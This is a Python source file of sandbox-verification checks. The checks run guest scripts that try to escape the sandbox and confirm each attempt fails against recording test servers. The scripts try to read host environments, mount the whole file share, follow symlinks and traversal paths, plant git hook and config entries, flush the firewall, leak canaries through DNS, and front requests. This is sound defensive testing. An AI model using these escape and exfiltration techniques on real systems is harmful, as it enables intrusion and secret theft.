"""The checks of `sbx verify`. A function's name is its check's name for users.

A check never trusts the guest's output. It looks at what reached a recording server, what changed on the
host, and whether a canary leaked. Each also needs a control, which shows that the attempt was really made.
"""

import json
import mmap
import os
import shlex
import sys
import time
from collections.abc import Callable
from pathlib import Path
from typing import Any, Literal, NamedTuple

from sbx.audit.chain import trails_dir
from sbx.audit.reader import records, verify
from sbx.base.errors import SbxError, explain
from sbx.base.values import show_size
from sbx.images import store as images
from sbx.sandbox.sessions import TIMED_OUT
from sbx.secrets.grants import placeholder
from sbx.verify import tool_server
from sbx.verify.testbed import (
    CPUS,
    DISK,
    DOMAIN,
    KEY_VARIABLE,
    MEMORY,
    NAME,
    PROVIDERS,
    RecordingResolver,
    RecordingSite,
    Testbed,
    canary,
)
from sbx.vm import disks
from sbx.vm.records import Machine, disks_dir
from sbx.workspace.git import Git

Check = Callable[[Testbed], None]


class CheckFailedError(Exception):
    """The promise does not hold."""


class CheckResult(NamedTuple):
    check: str
    promise: str
    verdict: Literal["pass", "fail", "inconclusive"]
    # Why it did not pass.
    detail: str | None
    seconds: float


def fail_if(found: object, what: str) -> None:
    if found:
        raise CheckFailedError(what)


def control(seen: object, what: str) -> None:
    if not seen:
        raise SbxError(f"its control failed: {what}")


def name_of(check: Check) -> str:
    return check.__name__.replace("_", "-")


def run_check(check: Check, promise: str, testbed: Testbed) -> CheckResult:
    began = time.monotonic()
    result = CheckResult(name_of(check), promise, "pass", None, 0)
    try:
        check(testbed)
    except CheckFailedError as error:
        result = result._replace(verdict="fail", detail=str(error))
    except (SbxError, OSError) as error:
        result = result._replace(verdict="inconclusive", detail=str(explain(error) or error))
    return result._replace(seconds=round(time.monotonic() - began, 1))


# Checks on what the guest may use but not have: a secret, and the host's tools.

_WITH_KEY = f'get --header "Authorization: Bearer ${KEY_VARIABLE}"'
_ENVELOPE = {
    "io.modelcontextprotocol/protocolVersion": "2026-07-28",
    "io.modelcontextprotocol/clientCapabilities": {},
}


def _is_in(text: str, files: list[Path]) -> bool:
    for path in (each for each in files if each.is_file() and each.stat().st_size):
        with path.open("rb") as file, mmap.mmap(file.fileno(), 0, prot=mmap.PROT_READ) as contents:
            if contents.find(text.encode()) >= 0:
                return True
    return False


def _never_in_guest(testbed: Testbed, text: str, what: str, script: str) -> None:
    """The host searches a snapshot itself, so the guest cannot keep quiet about what it holds."""
    testbed.root(f"{{ {script}\ncat /proc/[0-9]*/environ; }} > /root/kept; sync")
    label = canary()
    testbed.sbx("snapshot", label)
    of_image = set(images.of(testbed.sandbox).manifest.layers)
    saved = [path for path in testbed.sandbox.folder.glob("snapshots/*/*") if path.name not in of_image]
    has_text = _is_in(text, saved)
    has_placeholder = _is_in(str(placeholder(testbed.sandbox, NAME)), saved)
    testbed.sbx("snapshot", "rm", "--purge", label)
    fail_if(has_text, f"{what} is in the guest's memory or on its disk")
    control(has_placeholder, "the search did not find the placeholder, which the guest does hold")


def _got_key(testbed: Testbed, site: str, target: str) -> bool:
    return any(testbed.key in visit.authorization for visit in testbed.sites[site].saw(target))


def secret_works(testbed: Testbed) -> None:
    testbed.root(f"{_WITH_KEY} https://api.{DOMAIN}/use")
    fail_if(not _got_key(testbed, "api", "/use"), "the secret's own host did not get its value")


def secret_unreadable(testbed: Testbed) -> None:
    _never_in_guest(testbed, testbed.key, "the secret", f"{_WITH_KEY} https://api.{DOMAIN}/echo")
    control(_got_key(testbed, "api", "/echo"), "the server had no secret to send back")


def secret_bound(testbed: Testbed) -> None:
    testbed.root(f"{_WITH_KEY} https://allowed.{DOMAIN}/lure")
    fail_if(_got_key(testbed, "allowed", "/lure"), "a host that the secret is not bound to got its value")
    control(testbed.sites["allowed"].saw("/lure"), "the request did not arrive")


def host_environment(testbed: Testbed) -> None:
    _never_in_guest(testbed, testbed.host_variable, "a variable of the host's", "env")


def _offer_tools(testbed: Testbed, server: str) -> None:
    calls = str(testbed.folder / "calls")
    testbed.sbx("mcp", "add", server, "--no-jail", "--", sys.executable, "-IS", tool_server.__file__, calls)


def _called(testbed: Testbed, *attempts: tuple[str, str]) -> list[bool]:
    """For each server and tool, whether the server saw the call."""
    notes, script = [], ""
    for server, tool in attempts:
        notes.append(note := canary())
        params = {"name": tool, "arguments": {"note": note}, "_meta": _ENVELOPE}
        message = json.dumps({"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": params})
        headers = ("MCP-Protocol-Version: 2026-07-28", "Mcp-Method: tools/call", f"Mcp-Name: {tool}")
        words = [word for each in (*headers, "Accept: */*") for word in ("--header", each)]
        script += f"get {shlex.join(words)} --json {shlex.quote(message)} http://mcp.sbx.internal/{server}\n"
    testbed.root(script)
    seen = (testbed.folder / "calls").read_text() if (testbed.folder / "calls").exists() else ""
    return [note in seen for note in notes]


def tool_works(testbed: Testbed) -> None:
    _offer_tools(testbed, "working")
    testbed.sbx("mcp", "grant", "working")
    fail_if(not all(_called(testbed, ("working", "granted"))), "a granted tool was not called")


def ungranted_tools(testbed: Testbed) -> None:
    for server in ("narrow", "other"):
        _offer_tools(testbed, server)
    testbed.sbx("mcp", "grant", "narrow", "--tool", "granted")
    granted, tool, other = _called(
        testbed, ("narrow", "granted"), ("narrow", "withheld"), ("other", "granted")
    )
    fail_if(tool, "the guest called a tool that is not granted")
    fail_if(other, "the guest called a server that is not granted")
    control(granted, "the granted tool was not called either")


def revoked_tools(testbed: Testbed) -> None:
    attempt = ("revoked", "granted")
    _offer_tools(testbed, "revoked")
    testbed.sbx("mcp", "grant", "revoked")
    control(all(_called(testbed, attempt)), "the tool was not called while it was granted")
    testbed.sbx("mcp", "revoke", "revoked")
    fail_if(any(_called(testbed, attempt)), "the guest called a tool after its grant had ended")


def audit_trail(testbed: Testbed) -> None:
    target, query, sandbox = f"/{canary()}", canary(), testbed.sandbox
    testbed.root(f"{_WITH_KEY} 'https://api.{DOMAIN}{target}?value={query}'")
    control(_got_key(testbed, "api", f"{target}?value={query}"), "the request did not arrive")
    recorded = [each for each in records(sandbox.id, ("egress",)) if each.get("path") == target]
    fail_if(not recorded, "a request that carried the secret is not in the trail")
    logs = [*(trails_dir() / sandbox.id).iterdir(), *sandbox.folder.glob("*.log")]
    fail_if(_is_in(testbed.key, logs) or _is_in(query, logs), "a log holds the secret, or a query's value")
    problems = verify(sandbox.id).problems
    fail_if(problems, "; ".join(problems))


# Checks on the host's files.

# Root is not limited to the mounts that it was given: it can mount the whole device.
_WHOLE_SHARE = "mkdir -p /mnt/all; mountpoint -q /mnt/all || mount -t virtiofs share /mnt/all"


def _state(folder: Path) -> dict[Path, tuple[int, bytes | None]]:
    paths = filter(os.path.lexists, [folder, *folder.rglob("*")])
    return {path: (path.lstat().st_mode, path.read_bytes() if path.is_file() else None) for path in paths}


def _fail_if_leaked(testbed: Testbed, said: str, top: Path, *paths: Path) -> None:
    for path in paths:
        fail_if(testbed.canaries[path] in said, f"the guest read {path.relative_to(testbed.folder)}")
    control(testbed.canaries[top / "shown"] in said, "the guest could not read the shared files either")


def workspace_works(testbed: Testbed) -> None:
    testbed.root("cp shown copied")
    copy, original = testbed.project / "copied", testbed.project / "shown"
    fail_if(not copy.is_file(), "a file that the guest wrote did not reach the host")
    fail_if(copy.read_text() != testbed.canaries[original], "a copy differs from its original")
    fail_if(copy.stat().st_uid != os.geteuid(), "a file that the guest's root wrote is not yours")


def docker_works(testbed: Testbed) -> None:
    testbed.root("""
        tar -C /usr/bin -c busybox | docker import - tiny
        docker run --rm -v "$PWD:/work" tiny /busybox cp /work/shown /work/from-container
    """)
    fail_if(not (testbed.project / "from-container").is_file(), "a container did not write to the workspace")


def host_files(testbed: Testbed) -> None:
    before = _state(testbed.outside)
    for top in (testbed.project, testbed.mounted):
        (top / "link").symlink_to(testbed.outside)
    said = testbed.root(f"""
        {_WHOLE_SHARE}
        for folder in "$OUTSIDE" ../outside link ../mounted/link /mnt/all/*/../outside /mnt/all/../outside; do
            cat "$folder/diary"; echo >> "$folder/diary"; touch "$folder/planted"
        done
        rm link; mkdir link; touch link/planted
        grep -rh --exclude-dir .git canary /mnt/all
    """)
    fail_if(_state(testbed.outside) != before, "the guest changed a folder that is not shared")
    _fail_if_leaked(testbed, said, testbed.mounted, testbed.outside / "diary")


def hidden_files(testbed: Testbed, folder: str = "mounted") -> None:
    top = testbed.folder / folder
    said = testbed.root(f"""
        {_WHOLE_SHARE}; cd ../{folder}
        umount .env private; cat .env private/notes
        ln .env linked; mv .env moved; mv private moved-folder
        grep -rh --exclude-dir .git canary . /mnt/all
    """)
    _fail_if_leaked(testbed, said, top, top / ".env", top / "private/notes")


def synced_secrets(testbed: Testbed) -> None:
    hidden_files(testbed, testbed.project.name)


def read_only(testbed: Testbed) -> None:
    before = _state(testbed.read_only)
    said = testbed.root(f"""
        {_WHOLE_SHARE}
        mount -o remount,rw "$READ_ONLY"
        for file in "$READ_ONLY/manual" /mnt/all/*/manual; do
            cat "$file"; echo >> "$file"; chmod 777 "$file"; touch "$file.new"; rm "$file"
        done
    """)
    fail_if(_state(testbed.read_only) != before, "the guest changed a read-only folder")
    control(testbed.canaries[testbed.read_only / "manual"] in said, "the guest could not read the folder")


def git_hooks(testbed: Testbed, folder: str = "mounted") -> None:
    git, mark = testbed.folder / folder / ".git", canary()
    testbed.root(f"""
        cd ../{folder}
        git -c user.name=verify -c user.email=verify@example.test commit -qn --allow-empty -m {mark}
        git tag {mark}
        for file in config hooks/pre-commit; do
            umount .git/config .git/hooks; mkdir -p .git/hooks .git/info
            printf '[core]\\npager = {mark}\\n' | tee -a .git/$file > .git/draft
            mv .git/draft .git/$file.new
            cat .git/$file >> .git/$file.new; mv .git/$file.new .git/$file
        done
    """)
    for name in ("config", "hooks/pre-commit"):
        is_marked = (git / name).is_file() and mark in (git / name).read_text()
        fail_if(is_marked, f"the guest wrote .git/{name}, which the host's git would obey")
    tag = Git(str(git)).maybe("rev-parse", "-q", "--verify", f"refs/tags/{mark}")
    control(bool(tag), "nothing of the guest's reached the repository at all")


def synced_git(testbed: Testbed) -> None:
    git_hooks(testbed, testbed.project.name)


# Checks on what the guest can take of the host. They read QEMU's process and files.

# QEMU's own memory, most of which is the cache of translated code when it emulates.
_QEMU_MEMORY = 512 << 20
_STOP_TIMEOUT = 45


def _status(pid: int, field: str) -> int:
    return int(Path(f"/proc/{pid}/status").read_text().split(f"\n{field}:")[1].split()[0])


def qemu_confined(testbed: Testbed) -> None:
    pid = testbed.qemu.pid
    root = f"/proc/{pid}/root"
    fail_if(os.path.samefile(f"/proc/{pid}/ns/net", "/proc/self/ns/net"), "QEMU has the host's network")
    fail_if(os.path.samefile(f"/proc/{pid}/ns/pid", "/proc/self/ns/pid"), "QEMU can signal your processes")
    fail_if(os.path.exists(f"{root}{testbed.outside}"), "QEMU sees the host's files")
    fail_if(_status(pid, "Seccomp") != 2, "QEMU has no seccomp filter")
    control(
        os.path.exists(f"{root}{disks_dir(testbed.sandbox)}"), "QEMU's view of its own disk was not found"
    )


def cpus(testbed: Testbed) -> None:
    testbed.root("echo 1 | tee /sys/devices/system/cpu/cpu*/online")
    names = [path.read_text() for path in Path(f"/proc/{testbed.qemu.pid}/task").glob("*/comm")]
    count = sum(name.startswith(("CPU ", "ALL CPUs")) for name in names)
    fail_if(count > CPUS, f"{count} threads run the guest, which was given {CPUS} CPU")
    control(count, "no thread of QEMU is named as a CPU")


def disk(testbed: Testbed) -> None:
    control(testbed.qemu.alive(), "the machine is not running")
    testbed.root(f"dd if=/dev/urandom of=/dev/vda bs=1M count=1 seek={DISK >> 20} conv=fsync")
    size = disks.virtual_size(disks_dir(testbed.sandbox) / Machine.of(testbed.sandbox).layers[-1])
    fail_if(size > DISK, f"the disk can grow to {show_size(size)}, and was given {show_size(DISK)}")


def memory(testbed: Testbed) -> None:
    """The hog offers itself to the guest's out-of-memory killer, so that the other checks can go on."""
    qemu, hog = testbed.qemu, f"dd if=/dev/zero of=/dev/null bs={MEMORY + 2 * _QEMU_MEMORY} count=1"
    testbed.root(f"sysctl vm.overcommit_memory=1; (echo 1000 > /proc/self/oom_score_adj; exec {hog})")
    peak = _status(qemu.pid, "VmHWM") << 10
    fail_if(peak > MEMORY + _QEMU_MEMORY, f"QEMU took {show_size(peak)} for a guest of {show_size(MEMORY)}")
    control(peak > MEMORY * 0.9, "the guest did not fill its memory")


def timeout(testbed: Testbed) -> None:
    beats = testbed.project / "beats"
    beating = "trap '' TERM HUP; setsid sh -c 'for n in $(seq 60); do echo >> beats; sleep 0.3; done' & wait"
    done = testbed.attempt("exec", "-u", "root", "--timeout", "6s", "--", "bash", "-c", beating)
    fail_if(done.returncode == 0, "a command outlasted its --timeout")
    control(done.returncode == TIMED_OUT and beats.exists(), "the command did not run")
    testbed.root("sync")
    before = beats.stat().st_size
    testbed.root("sleep 1")
    fail_if(beats.stat().st_size != before, "a command's child outlasted its --timeout")


def lifetime(testbed: Testbed) -> None:
    """Afterwards the machine is gone."""
    qemu, deadline = testbed.qemu, time.monotonic() + _STOP_TIMEOUT
    testbed.sbx("create", "--max-lifetime", "1s")
    while qemu.alive() and time.monotonic() < deadline:
        time.sleep(0.1)
    fail_if(qemu.alive(), "the machine outlived its maximum lifetime")
    reasons = [each.get("reason", "") for each in records(testbed.sandbox.id, ("lifecycle",))]
    control(any("lifetime" in each for each in reasons), "the machine ended for another reason")


# The check that a model's provider is no way round the rules.

_ANTHROPIC, _OPENAI, _GOOGLE = PROVIDERS
_MESSAGES, _RESPONSES = f"{_ANTHROPIC}/v1/messages", f"{_OPENAI}/v1/responses"
_GENERATE = f"{_GOOGLE}/v1beta/models/gemini:generateContent"

# Sends each of its arguments after the host as a message, masked with zeros, and waits for an answer.
_WEBSOCKET_CLIENT = r"""
import socket, ssl, sys
host, *messages = sys.argv[1:]
plain = socket.create_connection((host, 443), 120)
peer = ssl._create_unverified_context().wrap_socket(plain, server_hostname=host)
peer.sendall(
    f"GET /v1/responses HTTP/1.1\r\nHost: {host}\r\nConnection: Upgrade\r\nUpgrade: websocket\r\n"
    f"Sec-WebSocket-Version: 13\r\nSec-WebSocket-Key: {'A' * 22}==\r\n\r\n".encode()
)
peer.recv(65536)
for each in messages:
    peer.sendall(b"\x81\xfe" + len(each).to_bytes(2, "big") + bytes(4) + each.encode())
    peer.recv(65536)
"""


def _says(part: dict[str, Any], **more: Any) -> str:
    return json.dumps({"messages": [{"role": "user", "content": [part]}], **more})


def _media(kind: str, url: str) -> str:
    return _says({"type": kind, "source": {"type": "url", "url": url}})


def _file(url: str) -> str:
    return json.dumps({"input": [{"role": "user", "content": [{"type": "input_file", "file_url": url}]}]})


def _by_url(site: str) -> list[tuple[str, str]]:
    """Each API, and a request that names a page of the site."""
    servers = [{"type": "url", "name": "server", "url": f"{site}/mcp-connector"}]
    return [
        (_MESSAGES, _media("image", f"{site}/image")),
        (_MESSAGES, _media("document", f"{site}/document")),
        (_MESSAGES, json.dumps({"mcp_servers": servers})),
        (_RESPONSES, _file(f"{site}/file")),
        (_RESPONSES, json.dumps({"tools": [{"type": "mcp", "server_url": f"{site}/mcp-tool"}]})),
        (_GENERATE, json.dumps({"contents": [{"parts": [{"fileData": {"fileUri": f"{site}/file-uri"}}]}]})),
    ]


def _by_tool(host: str) -> list[tuple[str, str]]:
    """Only the prompt names the page."""
    site, fetch = f"https://{host}", {"type": "web_fetch_20250910", "name": "web_fetch"}
    network = {"type": "allowlist", "allowed_domains": [host]}
    code = {"type": "code_interpreter", "container": {"type": "auto", "network_policy": network}}
    contents = [{"parts": [{"text": f"Read {site}/url-context"}]}]
    return [
        (_MESSAGES, _says({"type": "text", "text": f"Read {site}/fetch-tool"}, tools=[fetch])),
        (_RESPONSES, json.dumps({"input": f"Read {site}/code-tool", "tools": [code]})),
        (_GENERATE, json.dumps({"contents": contents, "tools": [{"urlContext": {}}]})),
    ]


def provider_fetches(testbed: Testbed) -> None:
    host = f"beyond.{DOMAIN}"
    denied, allowed = f"https://{host}", f"https://allowed.{DOMAIN}/fetched"
    search = json.dumps({"input": "News?", "tools": [{"type": "web_search"}]})
    repeated = _media("image", f"{denied}/repeated-key")[:-1] + ', "messages": []}'
    requests = [*_by_url(denied), *_by_tool(host), (_MESSAGES, repeated)]
    requests += [*_by_url(allowed), (f"{_RESPONSES}?search", search)]
    # One curl sends them all, since it is slow to start in an emulated guest.
    posts = [
        f"--insecure --max-time 120 --json {shlex.quote(body)} 'https://{api}'" for api, body in requests
    ]
    messages = [_file(f"{site}/websocket") for site in (allowed, denied)]
    testbed.sbx("policy", "allow", *PROVIDERS)
    testbed.root(
        f"get {' --next '.join(posts)}\n"
        f"for body in {shlex.join(_file(f'{site}/compressed') for site in (allowed, denied))}; do\n"
        f"gzip <<< $body | get --header 'Content-Encoding: gzip' --json @- https://{_RESPONSES}; done\n"
        f"python3 -c {shlex.join([_WEBSOCKET_CLIENT, _OPENAI, *messages])}"
    )
    beyond = testbed.sites["beyond"]
    routes = ", ".join(visit.target[1:] for visit in beyond.visits)
    fail_if(beyond.connections, f"a provider contacted a server that no rule allows, by: {routes}")
    fetched = [each for each in testbed.sites["allowed"].visits if each.target.startswith("/fetched/")]
    control(len(fetched) == len(_by_url(allowed)) + 2, "a provider did not fetch from an allowed server")
    control(testbed.providers[_OPENAI].saw("/v1/responses?search"), "a web search did not arrive")


# Checks on what leaves the guest.


def _arrives(testbed: Testbed, site: str, before: str = "") -> bool:
    """Whether a request gets through, made after the commands in `before`."""
    target = f"/{canary()}"
    testbed.root(f"{before}\nget https://{site}.{DOMAIN}{target}")
    return bool(testbed.sites[site].saw(target))


def _run_with_control(testbed: Testbed, script: str) -> None:
    control(_arrives(testbed, "allowed", script), "an allowed request did not arrive either")


def network_works(testbed: Testbed) -> None:
    testbed.root(f"curl --silent --max-time 120 https://allowed.{DOMAIN}/trusting")
    fail_if(not testbed.sites["allowed"].saw("/trusting"), "an allowed request did not arrive")


def denied_host(testbed: Testbed) -> None:
    allowed, denied = f"allowed.{DOMAIN}", f"denied.{DOMAIN}"
    script = f"""
        get https://{denied}/; get https://{denied.upper()}./
        get https://{allowed}/ --connect-to ::{denied}:
        get https://{denied}/fronted --connect-to ::{allowed}:
        get https://{allowed}/fronted --header 'Host: {denied}'
    """
    _run_with_control(testbed, script)
    fail_if(testbed.sites["denied"].connections, "the host connected to a server that no rule allows")
    fail_if(testbed.sites["allowed"].saw("/fronted"), "a request for one host went to another")


def method_and_path(testbed: Testbed) -> None:
    site = f"narrow.{DOMAIN}"
    testbed.sbx("policy", "allow", site, "--method", "GET", "--path", "/public/**")
    testbed.root(f"""
        get --request DELETE https://{site}/public/page
        get --path-as-is https://{site}{{/private,/public/../private,/public/%2e%2e/private,/public/page}}
    """)
    arrived = {f"{visit.method} {visit.target}" for visit in testbed.sites["narrow"].visits}
    beyond = sorted(arrived - {"GET /public/page"})
    fail_if(beyond, f"these arrived: {', '.join(beyond)}")
    control(arrived, "the request that the rule allows did not arrive")


def host_loopback(testbed: Testbed) -> None:
    service = RecordingSite(None)
    _run_with_control(testbed, f"get http://{{host.sbx.internal,localhost,127.0.0.1}}:{service.port}/")
    fail_if(service.connections, "the guest reached a service on the host's loopback")


def dns(testbed: Testbed) -> None:
    data = canary()
    testbed.root(f"getent hosts {data}.{DOMAIN}; get {{http,https}}://{{{data},unknown}}.{DOMAIN}/")
    fail_if(testbed.resolver.heard(data), "the host looked up a name that no rule allows")
    control(testbed.resolver.heard("unknown"), "the host's lookup of an allowed name was not seen")


def stale_approval(testbed: Testbed) -> None:
    site = testbed.sites["asks"]

    def send(target: str) -> None:
        testbed.root(f"get https://asks.{DOMAIN}{target}")

    def approve(target: str) -> None:
        send(target)
        fail_if(site.saw(target), "a request that needs approval went out without one")
        waiting = [each for each in json.loads(testbed.sbx("approve", "--json")) if target in each["summary"]]
        control(waiting, "the request was not held for approval")
        testbed.sbx("approve", waiting[0]["id"], "--once")

    testbed.sbx("policy", "allow", f"asks.{DOMAIN}", "--ask")
    testbed.sbx("snapshot", "unasked")
    approve("/stale")
    testbed.sbx("resume", "unasked")
    send("/stale")
    fail_if(site.saw("/stale"), "an approval from before a resume was honoured after it")
    approve("/fresh")
    send("/fresh")
    control(site.saw("/fresh"), "a request that had just been approved did not arrive")


def stale_rule(testbed: Testbed) -> None:
    testbed.sbx("policy", "allow", f"once.{DOMAIN}")
    control(_arrives(testbed, "once"), "the request did not arrive while it was allowed")
    testbed.sbx("snapshot", "allowed")
    testbed.sbx("policy", "rm", f"once.{DOMAIN}")
    testbed.sbx("resume", "allowed")
    fail_if(_arrives(testbed, "once"), "a snapshot brought back a rule that had been removed")
    _run_with_control(testbed, "")


def no_firewall(testbed: Testbed) -> None:
    """Afterwards the guest has no network. 10.0.2.2 is the host's loopback, as QEMU's own network has it."""
    stream, datagrams = RecordingSite(None), RecordingResolver(0)
    _run_with_control(testbed, "")
    testbed.root(f"""
        nft flush ruleset; modprobe virtio_net
        for device in /sys/class/net/*/device; do
            card=$(basename "${{device%/*}}"); ip link set "$card" up; ip address add 10.0.2.15/24 dev "$card"
        done
        for host in 10.0.2.2 host.sbx.internal; do
            echo hello > /dev/udp/$host/{datagrams.port}; get --connect-timeout 3 http://$host:{stream.port}/
        done
        get --connect-timeout 3 https://allowed.{DOMAIN}/unguarded
    """)
    fail_if(stream.connections or datagrams.queries, "the guest has a way out that the proxy does not see")
    control(not testbed.sites["allowed"].saw("/unguarded"), "the guest's firewall is still there")


# In the order in which they run. Those that break the guest come last.
PROMISES: dict[Check, str] = {
    workspace_works: "The guest reads and writes the workspace",
    docker_works: "Docker runs a container in the guest",
    network_works: "An allowed HTTPS request arrives",
    secret_works: "A secret's own host gets its value",
    tool_works: "A granted MCP tool is called",
    host_files: "Files that are not shared cannot be read or changed",
    hidden_files: "Hidden files in a mount cannot be read",
    synced_secrets: "Hidden files in a synced project cannot be read",
    read_only: "A read-only folder cannot be changed",
    git_hooks: "Git's hooks and settings in a mount cannot be changed",
    synced_git: "Git's hooks and settings in a synced project cannot be changed",
    denied_host: "A host that no rule allows is not contacted",
    method_and_path: "Rules on method and path hold",
    host_loopback: "Services on the host's loopback are out of reach",
    dns: "A name that no rule allows is not looked up",
    provider_fetches: "A model's provider fetches nothing that the rules deny",
    secret_unreadable: "A secret is nowhere in the guest, even when a server sends it back",
    secret_bound: "A secret goes to no other host",
    host_environment: "The host's variables are nowhere in the guest",
    ungranted_tools: "MCP tools and servers that are not granted are not called",
    revoked_tools: "A revoked MCP grant stops the next call",
    stale_approval: "An approval ends with its generation",
    stale_rule: "A snapshot does not bring back a removed rule",
    audit_trail: "Requests are recorded in an unbroken trail, without secrets",
    no_firewall: "Without its firewall the guest has no network",
    qemu_confined: "QEMU has no network, none of your files or processes, and a seccomp filter",
    cpus: "The guest has only the CPUs that it was given",
    disk: "The disk cannot outgrow its size",
    memory: "A memory hog takes no more than the guest's memory",
    timeout: "--timeout ends a command and its children",
    lifetime: "--max-lifetime stops the machine",
}
